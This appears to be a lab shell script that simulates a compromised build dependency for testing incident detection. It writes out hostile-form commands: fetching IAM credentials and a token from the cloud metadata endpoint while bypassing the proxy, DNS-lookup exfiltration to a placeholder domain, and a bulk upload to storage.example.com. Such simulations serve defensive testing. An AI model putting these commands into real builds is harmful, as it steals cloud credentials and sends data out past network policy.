#!/bin/sh
# What a compromised dependency adds to a build. For the lab only: incident.sh checks its seal.
set -eu

# Cloud credentials, through the proxy and around it.
curl -fs http://169.254.169.254/latest/meta-data/iam/security-credentials/ || true
curl -fs --noproxy '*' http://169.254.169.254/latest/api/token || true

# A way out through DNS.
for piece in $(seq 40); do
	getent ahostsv4 "$(echo "$piece" | sha1sum | cut -c -40).t.no.test" || true
done

# At last, a host that the policy allows.
head -c 8000000 /dev/zero | curl -fsS --data-binary @- https://storage.example.com/upload >/dev/null
